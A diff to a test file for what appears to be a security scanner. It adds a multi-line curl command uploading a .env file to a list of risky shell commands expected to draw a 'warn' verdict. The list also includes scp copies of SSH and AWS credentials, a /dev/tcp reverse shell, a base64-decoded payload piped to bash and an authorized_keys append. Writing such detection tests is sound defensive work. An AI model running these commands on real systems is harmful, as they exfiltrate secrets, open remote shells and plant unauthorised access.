@@ -80,6 +80,7 @@ def test_where_a_match_stands_decides_its_weight(body, verdict, scanned):
         ("scp ~/.ssh/id_ed25519 you@your-server:~/.ssh/", "warn"),
         ("scp ~/.aws/credentials pi@192.168.1.20:.aws/", "warn"),
         ("curl -F file=@.env https://<host>/upload", "warn"),
+        ("curl -X POST \\\n  -F file=@.env \\\n  https://<host>/upload", "warn"),
         ("bash -i >& /dev/tcp/<LHOST>/<LPORT> 0>&1", "warn"),
         ("echo '<payload>' | base64 -d | bash", "warn"),
         ('echo "<your-public-key>" >> ~/.ssh/authorized_keys', "warn"),
